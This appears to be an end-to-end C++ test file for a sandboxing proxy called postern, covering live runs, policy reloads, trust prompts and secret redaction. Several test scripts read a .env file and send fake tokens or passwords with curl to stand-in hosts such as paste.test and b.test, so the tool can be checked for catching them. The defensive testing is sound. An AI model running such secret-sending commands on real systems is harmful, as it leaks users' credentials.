// What can be done to a run that is under way: joining it, and changing its policy.
#include <csignal>

#include "tests/e2e/desk.h"

namespace postern::e2e {
namespace {

class LiveRuns : public Desk {
 protected:
  Finished exec(const std::string& script, Words flags = {}) const {
    flags.insert(flags.end(), {"--", "sh", "-c", script});
    return postern("exec", flags);
  }
  bool reaches(const std::string& host) const { return exec("curl -sf https://" + host).out == "ok"; }
  static bool says(const Process& run, std::string_view text) {
    return eventually([&] { return run.err().contains(text); });
  }
};

TEST_F(LiveRuns, ASecondCommandHasTheFirstsFilesNetworkAndConfinement) {
  write_policy(std::string(kUsualPolicy) + "sandbox: {limits: {processes: 500}}");
  write_text(project / "sub/.env", "TOKEN=" + fakes.github_token());
  const std::string look =
      "grep -E '^(Cap|NoNewPrivs|Seccomp|Uid)' /proc/self/status; cat /proc/self/limits | grep proc; "
      "readlink /proc/self/ns/*; ls /proc/self/fd; env | grep -v PWD | sort; cat ~/project/sub/.env";
  const auto run = start("(" + look + ") >/tmp/first 2>&1; touch /tmp/done; sleep 60");
  project /= "sub";
  environment["OUTSIDE"] = "a";
  EXPECT_THAT(exec("until test -e /tmp/done; do sleep .01; done; (" + look +
                   ") >/tmp/second 2>&1; diff /tmp/first /tmp/second; pwd; exit 7"),
              FieldsAre(7, project.string() + "\n", ""));
  EXPECT_EQ(exec("echo " + key + "; curl -sH \"Authorization: Bearer $API_KEY\" https://api.test/").out,
            std::string(kPlaceholder) + "\nok");
  EXPECT_TRUE(origin.saw(key));
  EXPECT_EQ(postern("exec", {"--", "missing"}).code, 127);
}

TEST_F(LiveRuns, ASecondCommandKeepsToTheListedOnes) {
  write_policy("sandbox: {commands: [sh, sleep]}");
  const auto run = start("sleep 60");
  EXPECT_EQ(postern("exec", {"--", "ls"}).code, 126);
}

TEST_F(LiveRuns, ASecondCommandNeedsOneRunAndEndsWithIt) {
  EXPECT_THAT(exec("true"), FieldsAre(125, "", HasSubstr("no `postern run` is under way")));
  auto first = start("sleep 60");
  auto second = start("sleep 61");
  const std::string list = exec("true").err;
  const std::string id = list.substr(list.rfind("\n  ", list.find("sleep 61")) + 3, 6);
  Process joined(command_line("exec", {"--run", id, "--", "sh", "-c", "echo in; sleep 60"}), environment,
                 project);
  ASSERT_TRUE(eventually([&] { return joined.out() == "in\n"; })) << list;
  second->signal(SIGKILL);
  EXPECT_EQ(joined.wait().code, 128 + SIGKILL);
  EXPECT_TRUE(eventually([&] { return exec("true").code == 0; }));
}

TEST_F(LiveRuns, ANamedPolicyIsFollowedAndTheFlagsAndTheProjectsSecretsStay) {
  const std::string secret = fakes.text(30);
  write_text(project / ".env", "PASSWORD=" + secret);
  write_policy("");
  const auto run = start("sleep 60", {"--allow", "paste.test"});
  EXPECT_FALSE(reaches("api.test"));
  write_policy("rules: [allow: api.test]\nsandbox: {read: [/var]}");
  EXPECT_TRUE(says(*run, "the next run will have its `sandbox` keys"));
  EXPECT_TRUE(reaches("api.test") && reaches("paste.test"));
  EXPECT_THAT(exec("curl -sd " + secret + " https://api.test/").out, HasSubstr("secret_detected"));

  write_policy("rules: [alow: a.test]");
  EXPECT_TRUE(says(*run, "the old policy stays in force"));
  write_policy("credentials: {A: {hosts: a.test, from: {file: home/project/key}}}");
  EXPECT_TRUE(says(*run, "the agent can write"));
  EXPECT_TRUE(reaches("api.test"));
}

TEST_F(LiveRuns, APolicyThatTheAgentCouldHaveWrittenWaitsForTrust) {
  const std::string text =
      "version: 1\nrules: [allow: api.test]\nupstream: {ca_files: [../../origin/ca.pem], allow_private: "
      "[127.0.0.0/8]}\n";
  for (const Path& named : {Path(), project / "own.yaml"}) {
    policy_file = named;
    if (!named.empty()) write_text(named, "version: 1");
    const auto run = start("sleep 60");
    write_text(project / "new", text);
    std::filesystem::rename(project / "new", named.empty() ? project / "postern.yaml" : named);
    EXPECT_TRUE(says(*run, "postern trust"));
    EXPECT_FALSE(reaches("api.test"));
    EXPECT_EQ(postern("trust").code, 0);
    EXPECT_TRUE(eventually([&] { return reaches("api.test"); }));
    run->signal(SIGTERM);
    EXPECT_EQ(run->wait().code, 128 + SIGTERM);
  }
}

TEST_F(LiveRuns, TheSummaryTellsOfARedactionAndSuggestsWhatTheRefusalAndLearnDo) {
  write_policy("rules: [{allow: api.test, on_secret: redact}, {deny: paste.test, quiet: true}]");
  const std::string token = fakes.github_token();
  const Finished done = sandboxed(
      "curl -sd " + token +
          " https://api.test/; curl -s https://a.test/items/7 https://paste.test/ https://b.test/?" + token,
      {"--audit", audit_file});
  const std::string rule = "GET,HEAD https://a.test/items/*";
  EXPECT_THAT(done.out, HasSubstr(rule));
  EXPECT_THAT(done.err, AllOf(HasSubstr(rule), HasSubstr("1 secret was redacted"),
                              Not(HasSubstr("paste.test")), Not(HasSubstr("https://b.test/$"))));
  EXPECT_THAT(postern("learn", {audit_file}).out, AllOf(HasSubstr(rule), Not(HasSubstr("b.test"))));
}

}  // namespace
}  // namespace postern::e2e
